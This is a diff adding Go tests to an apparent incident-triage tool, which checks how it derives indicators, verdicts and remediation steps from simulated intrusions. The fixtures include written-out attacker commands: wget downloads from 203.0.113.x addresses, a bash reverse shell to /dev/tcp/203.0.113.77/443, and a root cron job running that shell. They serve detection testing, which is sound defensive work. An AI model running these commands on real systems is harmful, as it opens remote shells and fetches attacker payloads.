@@ -1,11 +1,13 @@
 package triage
 
 import (
+	"maps"
 	"os"
 	"path/filepath"
 	"slices"
 	"strings"
 	"testing"
+	"time"
 
 	"github.com/stretchr/testify/assert"
 	"github.com/stretchr/testify/require"
@@ -95,4 +97,76 @@ func checkRecommendations(t *testing.T, result *finding.Result) {
 	for _, stock := range []string{"root", "www-data", "/etc/passwd", "ls", "127.0.0.1"} {
 		assert.NotContains(t, indicatorValues(result), stock)
 	}
+}
+
+func TestAPathThatWasLoggedWithoutItsQuotesIsNotCut(t *testing.T) {
+	files := readHost(t, txtar.Parse([]byte(`-- both /var/log/auth.log at=14:07 --
+{t} h sudo: bo : TTY=pts/1 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/chmod u+s /tmp/bare name
+`)), "intruder")
+	require.Contains(t, stepsOf(analyze(t, writeCase(t, files)).Result), "remove /tmp/bare")
+
+	files["/tmp/bare name"] = &hostFile{text: "x", at: installed}
+	assert.NotContains(t, stepsOf(analyze(t, writeCase(t, files)).Result), "remove /tmp/bare")
+}
+
+func TestAnIndicatorIsFirstSeenAtItsOwnCommand(t *testing.T) {
+	s := newSite("web")
+	s.guess("web", 0, attacker)
+	s.typed("web", "bo", time.Minute, "wget http://203.0.113.20/a")
+	s.typed("web", "bo", 9*time.Minute, "wget -O /tmp/b http://203.0.113.21/b")
+	analysis, _ := s.examine(t)
+	for _, row := range []string{"203.0.113.20,2024-03-10T14:01:00Z", "203.0.113.21,2024-03-10T14:09:00Z", "PATH_TO_FILE,/tmp/b,2024-03-10T14:09:00Z"} {
+		assert.Contains(t, string(analysis.files["iocs.csv"]), row)
+	}
+}
+
+func TestAHostsFileDoesNotMakeAnIntrudersServerOneOfTheFleet(t *testing.T) {
+	const server = "203.0.113.77"
+	s := newSite("web", "db")
+	s["web/etc/hosts"] = server + " web\n"
+	s.guess("web", 0, attacker)
+	s.typed("web", "bo", time.Minute, "bash -i >& /dev/tcp/"+server+"/443 0>&1")
+	s.login("db", -time.Hour, "cy", server, time.Minute)
+	analysis, verdicts := s.examine(t)
+	assert.Equal(t, finding.Compromised, verdicts["db"])
+	assert.Empty(t, analysis.Hops)
+	assert.Contains(t, stepsOf(analysis.Result), "block "+server)
+	for _, host := range analysis.Hosts {
+		assert.NotContains(t, host.Addresses, server)
+	}
+}
+
+func TestACopyOfAHostsSettingsIsNoHostToClear(t *testing.T) {
+	const job = "* * * * * root bash -c 'bash -i >& /dev/tcp/203.0.113.77/443 0>&1'\n"
+	for name, c := range map[string]struct {
+		files    map[string]string
+		want     finding.Verdict
+		isListed bool
+	}{
+		"a copy":             {nil, finding.NoEvidence, false},
+		"with a hostile job": {map[string]string{"x/web/etc/cron.d/a": job}, finding.Compromised, true},
+		"with more than etc": {map[string]string{"x/web/var/www/a.html": "a"}, finding.Insufficient, true},
+		"of another machine": {map[string]string{"x/web/etc/machine-id": "1\n", "web/etc/machine-id": "2\n"}, finding.Insufficient, true},
+	} {
+		t.Run(name, func(t *testing.T) {
+			s := newSite("web", "db")
+			s["x/web/etc/hostname"] = "web\n"
+			s["x/web/etc/ssh/sshd_config"] = "PasswordAuthentication no\n"
+			maps.Copy(s, c.files)
+			analysis, verdicts := s.examine(t)
+			require.Contains(t, verdicts, "web (2)")
+			assert.Equal(t, c.want, analysis.Verdict)
+			assert.Equal(t, c.isListed, strings.Contains(analysis.Summary, "web (2)"), analysis.Summary)
+			assert.Equal(t, c.isListed, strings.Contains(string(analysis.files["report.html"]), "<b>web (2)</b> <em>"))
+		})
+	}
+}
+
+func TestAHostsFileDoesNotHideTheHostsOwnTraffic(t *testing.T) {
+	const server = "203.0.113.77"
+	s := newSite("web", "db")
+	s["web/etc/hosts"] = server + " web\n"
+	s.flow("sensor", 0, webAt, server, 4<<30)
+	analysis, _ := s.examine(t)
+	assert.True(t, slices.ContainsFunc(analysis.Findings, func(f finding.Finding) bool { return f.Rule == "bulk_upload" }))
 }
